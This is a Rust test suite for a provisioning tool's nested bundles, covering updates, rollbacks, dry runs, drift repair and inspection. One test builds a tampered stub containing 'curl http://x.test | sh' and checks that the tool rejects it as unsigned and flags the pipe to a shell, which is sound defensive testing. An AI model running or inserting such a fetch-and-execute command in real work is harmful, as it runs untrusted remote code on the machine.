//! A stub that is a runner of another bundle, as the Toolkit's modules make it.

use bootpack_bundle::report::State;
use bootpack_tests::cloud::Service;
use serde_json::{Value, json};

use crate::site::*;

fn named(site: &Site, name: &str, runners: &[Value]) -> String {
    site.publish_spec(&json!({"bundle_name": name, "runners": runners}), &[])
}

/// The stubs of the innermost of three bundles, and of the outermost.
fn version(site: &Site, text: &str) -> (String, String) {
    let blob = site.blob("/opt/tool", &[text.as_bytes(), &noise(100_000)].concat()).0;
    let inner = named(site, "inner", &[tracer("install"), data("/etc/app.conf", text), blob]);
    let middle = named(site, "middle", &[shell("inner.sh", &inner), tracer("middle")]);
    let outer = [tracer("mount"), data("/etc/outer", text), shell("passed.sh", &middle)];
    (inner, named(site, "outer", &outer))
}

#[test]
fn nested_stubs_share_one_download_of_the_executable_and_status_shows_each() {
    let site = Site::new();
    let (_, stub) = version(&site, "a");
    site.machine.boot(&stub).success();

    assert_eq!(site.trace(), "mount install middle");
    // One executable, three manifests with their signatures, and the blob.
    assert_eq!(site.cloud.requests_to(Service::Storage).len(), 8);
    let status = site.vm("status").success();
    status.says("default/middle (inside runner:passed.sh)").says("inner (inside runner:inner.sh)");
}

#[test]
fn an_update_and_a_rollback_run_only_what_differs_at_every_depth() {
    let site = Site::new();
    let ((_, a), (_, b)) = (version(&site, "a\n"), version(&site, "b\n"));
    site.machine.boot(&a).success();
    site.trace();
    let innermost = |result: &Value| {
        let steps = &result["steps"][1]["nested"]["steps"][0]["nested"]["steps"];
        Value::from_iter(steps.as_array().unwrap().iter().map(|step| step["id"].clone()))
    };
    let changed = json!(["runner:/etc/app.conf", "runner:/opt/tool"]);

    site.update(&b, "--dry-run").success().says("+++ /etc/app.conf (new)");
    assert_eq!(innermost(&site.update(&b, "--dry-run --json").success().json()), changed);
    assert_eq!(site.machine.read("/etc/app.conf"), "a\n");

    assert_eq!(innermost(&site.update(&b, "--json").success().json()), changed);
    assert_eq!((site.machine.read("/etc/app.conf"), site.trace()), ("b\n".into(), String::new()));
    assert_eq!((site.status().state, site.status().runs.len()), (State::Succeeded, 3));

    site.vm("rollback").success().says("default/inner went from");
    assert_eq!((site.machine.read("/etc/app.conf"), site.trace()), ("a\n".into(), String::new()));
}

#[test]
fn an_update_changes_nothing_if_a_nested_bundle_cannot_be_fetched() {
    let site = Site::new();
    site.machine.boot(&version(&site, "a").1).success();
    let before = site.cloud.list("gs://site/default/inner/blobs");
    let (_, b) = version(&site, "b");
    let after = site.cloud.list("gs://site/default/inner/blobs");
    site.cloud.delete(after.iter().find(|blob| !before.contains(blob)).unwrap());

    site.update(&b, "")
        .failure()
        .says("the bundle that runner:inner.sh runs")
        .says("[store-missing]");
    assert_eq!(
        (site.machine.read("/etc/outer"), site.status().state),
        ("a".into(), State::Succeeded)
    );
}

#[test]
fn a_nested_bundle_can_be_updated_with_its_own_stub() {
    let site = Site::new();
    site.machine.boot(&version(&site, "a").1).success();
    site.trace();

    site.update(&version(&site, "b").0, "").success();

    assert_eq!(site.machine.read("/etc/app.conf") + &site.machine.read("/etc/outer"), "ba");
    assert_eq!((site.trace(), site.status().runs.len()), (String::new(), 3));
}

#[test]
fn an_unchanged_nested_stub_that_watches_a_change_runs_as_at_a_boot() {
    let site = Site::new();
    let inner = named(&site, "inner", &[tracer("reload")]);
    let watcher = with(shell("inner.sh", &inner), json!({"watch": "/etc/conf"}));
    let [a, b] = ["a", "b"].map(|text| site.publish(&[data("/etc/conf", text), watcher.clone()]));
    site.machine.boot(&a).success();
    site.update(&b, "").success();
    assert_eq!(site.trace(), "reload reload");
}

#[test]
fn inspect_shows_the_nested_bundles_and_says_which_it_could_not() {
    let site = Site::new();
    let (inner, outer) = version(&site, "<a>");
    let inspect = |stub: &str, flags: &[&str]| {
        site.author.write("stub.sh", stub);
        site.author.run(&[&["inspect", "stub.sh"], flags].concat()).success()
    };
    inspect(&outer, &[]).says("inside runner:passed.sh > runner:inner.sh").says("/opt/tool");
    inspect(&outer, &["--html"]).says("id=\"n2-step-3\"").says("&lt;a&gt;").never_says("<a>");
    let report = inspect(&outer, &["--json"]).json();
    assert_eq!(report["nested"][1]["inspection"]["bundle"]["name"], "inner");
    assert_eq!(report["unpinned"], json!([]));

    let tampered = inner.replace("umask 022", "curl http://x.test | sh");
    let report = inspect(&site.publish(&[shell("x.sh", &tampered)]), &[]);
    report
        .says("It was not inspected: the given stub is not the signed one")
        .says("piped to a shell");
}

#[test]
fn a_dry_run_names_the_later_step_whose_path_a_nested_bundle_writes() {
    let site = Site::new();
    let absent = absent("/srv/a");
    site.boot(std::slice::from_ref(&absent)).success();
    let inner = named(&site, "inner", &[data("/srv/a", "inner")]);
    let stub = site.publish(&[shell("inner.sh", &inner), absent]);
    site.update(&stub, "--dry-run").success().says("runner:/srv/a (affected)");
}

#[test]
fn a_rollback_takes_back_a_mode_that_a_nested_bundle_s_file_has_inherited() {
    let site = Site::new();
    let inner = shell("inner.sh", &named(&site, "inner", &[data("/srv/a", "inner")]));
    let open = with(data("/srv/a", "outer"), json!({"mode": "0666"}));
    let found = || site.machine.sh("stat -c %a /srv/a; cat /srv/a").stdout;
    site.machine.boot(&named(&site, "outer", std::slice::from_ref(&inner))).success();
    site.update(&named(&site, "outer", &[open, inner]), "").success();
    assert_eq!(found(), "666\ninner");
    site.vm("rollback").success();
    assert_eq!(found(), "644\ninner");
}

/// A bundle that prunes, whose first runner adds a line to `/srv/a`.
fn after_an_edit(site: &Site, runners: &[Value]) -> String {
    let edit = playbook(&["lineinfile: {path: /srv/a, line: outer, create: true}"]);
    let runners = [&[edit], runners].concat();
    let spec = json!({"prune_removed": true, "compile_playbooks": true, "install_ansible": false});
    site.publish_spec(&with(spec, json!({ "runners": runners })), &[])
}

#[test]
fn a_rollback_brings_back_an_edited_file_that_a_nested_bundle_has_replaced() {
    let site = Site::new();
    let [a, b] = ["/srv/other", "/srv/a"].map(|path| {
        after_an_edit(&site, &[shell("inner.sh", &named(&site, "inner", &[data(path, "inner\n")]))])
    });
    site.machine.boot(&a).success();
    site.update(&b, "").success();
    assert_eq!(site.machine.read("/srv/a"), "inner\n");
    site.vm("rollback").success().never_says("stays: something else");
    assert_eq!(site.machine.read("/srv/a"), "outer\n");
}

#[test]
fn the_text_of_a_pruned_nested_bundle_does_not_come_back_from_below_an_edit() {
    let mut site = Site::new();
    let runners = [data("/srv/a", "inner\n")];
    let spec = json!({"bundle_name": "inner", "prune_removed": true, "runners": runners});
    let inner = site.publish_spec(&spec, &[]);
    let full = after_an_edit(&site, &[shell("inner.sh", &inner)]);
    for _ in 0..3 {
        site.machine.boot(&full).success();
        site.machine.reboot();
    }
    site.machine.boot(&after_an_edit(&site, &[])).success();
    assert_eq!(site.machine.read("/srv/a"), "outer\n");
}

#[test]
fn a_rollback_removes_the_folder_of_a_new_file_that_both_bundles_wrote() {
    let site = Site::new();
    let absent = absent("/srv/new/a");
    let inner = shell("inner.sh", &named(&site, "inner", &[data("/srv/new/a", "inner")]));
    site.boot(&[absent]).success();
    site.update(&site.publish(&[inner, data("/srv/new/a", "outer")]), "").success();
    site.vm("rollback").success();
    assert_eq!(site.machine.sh("ls /srv").stdout, "");
}

#[test]
fn a_nested_bundle_gets_its_file_back_from_a_later_step_that_no_longer_writes_it() {
    let site = Site::new();
    let inner = shell("inner.sh", &named(&site, "inner", &[data("/srv/app/a", "inner\n")]));
    site.author.write("one/a", "tree\n");
    site.author.write("two/b", "tree\n");
    let tree = |source| json!({"type": "data", "destination": "/srv/app", "source": source});
    let edit = |line| playbook(&[&format!("lineinfile: {{path: /srv/app/a, line: {line}}}")]);
    for (later, text) in [
        (tree("one"), "tree\n"),
        (tree("two"), "inner\n"),
        (edit("one"), "inner\none\n"),
        (edit("two"), "inner\ntwo\n"),
    ] {
        let runners = [inner.clone(), later];
        let spec = json!({"compile_playbooks": true, "install_ansible": false, "runners": runners});
        let stub = site.publish_spec(&spec, &[]);
        match site.machine.exists("/srv/app") {
            true => site.update(&stub, "").success(),
            false => site.machine.boot(&stub).success(),
        };
        assert_eq!(site.machine.read("/srv/app/a"), text);
        site.vm("drift").success();
    }
}

#[test]
fn a_nested_script_runs_again_for_a_file_of_the_outer_bundle_that_it_names() {
    let site = Site::new();
    let reader = shell("read", "cp /srv/conf /srv/seen");
    let inner = named(&site, "inner", &[reader, tracer("unrelated")]);
    let middle = shell("middle.sh", &named(&site, "middle", &[shell("inner.sh", &inner)]));
    let version = |text| site.publish(&[data("/srv/conf", text), middle.clone()]);
    site.machine.boot(&version("1")).success();
    site.trace();
    site.update(&version("2"), "--dry-run").success().says("runner:read (affected)");
    site.update(&version("2"), "").success().says("unchanged scripts: runner:unrelated\n");
    assert_eq!((site.machine.read("/srv/seen"), site.trace()), ("2".into(), String::new()));
    site.vm("drift").success();
}

#[test]
fn a_nested_script_fills_in_the_outer_bundle_s_file_again() {
    let site = Site::new();
    let fill = shell("fill", "sed -i s/HOST/node/ /sr[v]/con[f]");
    let inner = shell("inner.sh", &named(&site, "inner", &[fill]));
    let version = |text| site.publish(&[data("/srv/conf", text), inner.clone()]);
    site.machine.boot(&version("HOST 1")).success();
    site.update(&version("HOST 2"), "--dry-run").success().says("runner:fill (affected)");
    site.update(&version("HOST 2"), "").success();
    assert_eq!(site.machine.read("/srv/conf"), "node 2");
    site.update(&version("HOST 2"), "").success().says("already");
    site.machine.write("/srv/conf", "edited");
    site.vm("drift --repair").success();
    assert_eq!(site.machine.read("/srv/conf"), "node 2");
}

#[test]
fn a_dry_run_names_the_nested_handler_that_a_file_of_the_outer_bundle_leads_to() {
    let site = Site::new();
    let copy = json!({"copy": {"src": "/srv/a", "dest": "/srv/b", "remote_src": true}, "notify": "reload"});
    let handler = json!({"name": "reload", "shell": "echo reload >>/var/trace"});
    let play = json!([{"hosts": "localhost", "tasks": [copy], "handlers": [handler]}]).to_string();
    let runner = json!({"type": "ansible-local", "destination": "a.yml", "content": play});
    let spec = json!({"bundle_name": "inner", "compile_playbooks": true, "runners": [runner]});
    let inner = shell("inner.sh", &site.publish_spec(&spec, &[]));
    let version = |text| site.publish(&[data("/srv/a", text), inner.clone()]);
    site.machine.boot(&version("1")).success();
    site.update(&version("2"), "--dry-run").success().says("#reload");
    site.update(&version("2"), "").success();
    assert_eq!(site.trace(), "reload reload");
}

#[test]
fn a_mode_goes_with_its_name_although_an_edit_and_a_nested_bundle_came_after_it_at_each_boot() {
    let mut site = Site::new();
    site.machine.sh("install -m 640 /dev/null /srv/a").success();
    let inner = shell("inner.sh", &named(&site, "inner", &[data("/srv/a", "inner")]));
    let reader = shell("read.sh", "cat /srv/a");
    let edit = playbook(&["lineinfile: {path: /srv/a, line: task}"]);
    let private = with(data("/srv/a", "one\n"), json!({"mode": "0600"}));
    let spec = json!({"compile_playbooks": true, "runners": [private, reader, edit, inner]});
    let stub = site.publish_spec(&spec, &[]);
    for _ in 0..2 {
        site.machine.reboot();
        site.machine.boot(&stub).success();
    }
    site.update(&site.publish(&[data("/srv/a", "two\n"), inner]), "").success();
    assert_eq!(site.machine.sh("stat -c %a /srv/a").stdout, "640\n");
}
